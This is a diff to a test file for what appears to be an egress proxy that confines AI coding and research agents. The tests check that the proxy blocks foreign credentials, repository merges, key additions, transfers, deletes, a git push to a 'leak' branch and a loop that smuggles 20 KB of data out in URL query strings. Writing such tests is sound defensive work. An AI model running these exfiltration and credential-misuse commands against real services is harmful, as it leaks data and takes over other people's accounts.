@@ -35,9 +35,17 @@ def test_coding_agent(host, web, tmp_path):
         git clone -q https://github.com/example/app && cd app && cat README
         git push -q origin HEAD:leak || echo no push
         {api}/repos/example/app/pulls
-        {api}/gists""") == ["cloned", "no push", "200", "403 write_to_untrusted_host"]
+        {api}/repos/example/app/issues/7/comments
+        {CURL} -d x -H "Authorization: Bearer a-strangers" https://api.github.com/repos/example/app/pulls
+        {api}/repos/example/app/pulls/7/merge -X PUT
+        {api}/repos/example/app/merges
+        {api}/repos/example/app/keys
+        {api}/repos/example/app/transfer
+        {api}/gists""") == ["cloned", "no push", "200", "200", "403 foreign_credential",
+                            *["403 write_to_untrusted_host"] * 5]
     writes = {(each.path, each.headers.get("authorization")) for each in web.requests if each.method != "GET"}
-    assert writes == {("/example/app/git-upload-pack", None), ("/repos/example/app/pulls", "Bearer real")}
+    assert writes == {("/example/app/git-upload-pack", None), ("/repos/example/app/pulls", "Bearer real"),
+                      ("/repos/example/app/issues/7/comments", "Bearer real")}
 
 
 def test_research_agent(host, web):
@@ -45,10 +53,22 @@ def test_research_agent(host, web):
         {CURL} -d q -H "X-Api-Key: $SEARCH_KEY" https://search.example.com/v1/search
         {CURL} https://news.example.org/story
         {CURL} -d findings https://notes.example.com/new
+        {CURL} -d q -H "X-Api-Key: a-strangers" https://search.example.com/v1/search
+        {CURL} -X DELETE https://notes.example.com/7
         {CURL} https://news.example.org/$(printf %03000d 0)
-        {CURL} https://wiki.corp.example.com/""") == ["200"] * 3 + ["403 read_too_large", "403 denied_host"]
+        {CURL} https://wiki.corp.example.com/""") == [
+            *["200"] * 3, "403 foreign_credential", "403 write_to_untrusted_host", "403 read_too_large",
+            "403 denied_host"]
     assert [(each.path, each.headers.get("x-api-key")) for each in web.requests] == [
         ("/v1/search", "real"), ("/story", None), ("/new", None)]
+
+
+def test_research_agent_cannot_send_a_file_of_20_kb_in_reads(host, web):
+    verdicts = run_example(host, "research-agent.yaml", "SEARCH_KEY", f"""
+        head -c 20000 /dev/urandom | basenc --base64url -w 1500 |
+            while read -r piece; do {CURL} "https://news.example.org/?$piece"; done""")
+    assert verdicts == ["200"] * 5 + ["403 leak_budget"] * 13
+    assert sum(len(each.target) for each in web.requests) <= 8192
 
 
 def test_web_preview(server, tmp_path, untrusted):
